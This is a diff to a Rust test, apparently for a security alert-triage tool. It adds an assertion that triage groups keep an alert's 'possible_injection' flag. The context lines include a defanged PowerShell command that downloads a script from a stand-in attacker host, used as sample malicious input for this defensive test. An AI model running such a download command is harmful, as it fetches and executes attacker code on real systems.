@@ -147,6 +147,10 @@ fn what_is_decoded_is_searched_looked_up_escaped_and_flagged() {
     assert!(shown.starts_with("iwr hxxp://evil.example/a.ps1") && !shown.contains('\u{1b}'));
     assert_eq!(answer["intel"][0]["classification"], "malicious");
     assert_eq!(answer["alert"]["flags"], json!(["possible_injection"]));
+    assert_eq!(
+        soc.answer("triage_alerts", json!({}))["groups"][0]["flags"],
+        answer["alert"]["flags"]
+    );
 }
 
 #[test]
